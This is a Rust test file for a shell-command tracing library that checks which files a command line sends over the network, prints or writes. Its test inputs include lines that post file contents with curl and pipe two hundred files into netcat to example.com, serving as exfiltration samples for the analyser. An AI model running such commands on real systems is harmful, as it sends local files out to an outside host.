//! Where the contents of files go.

use plangate_shell::{FileSource, Transfer, trace_argv, trace_line};

use crate::world;

fn names(sources: &[FileSource]) -> Vec<&str> {
    sources.iter().map(|source| source.path.as_str().trim_start_matches("/srv/app/")).collect()
}

#[test]
fn each_file_goes_only_where_the_line_takes_it() {
    let trace =
        trace_line("x=$(cat a); head b | sort > c; curl -d \"$x\" -K settings example.com; cat d", &world());
    assert_eq!((names(&trace.sent), names(&trace.printed)), (vec!["a"], vec!["d"]));
    let [Transfer::Write(write)] = &trace.transfers[..] else { panic!("{trace:?}") };
    assert_eq!((write.to.as_str(), names(&write.from)), ("/srv/app/c", vec!["b"]));
}

#[test]
fn no_file_is_lost_among_many() {
    let files: Vec<String> = (0..200).map(|number| format!("f{number}")).collect();
    let trace = trace_line(&format!("cat {} | nc example.com 80", files.join(" ")), &world());
    assert_eq!(names(&trace.sent), files);
}

#[test]
fn files_on_another_machine_are_left_out() {
    assert!(trace_argv(&["ssh", "example.com", "cat a > b"], &world()).transfers.is_empty());
}
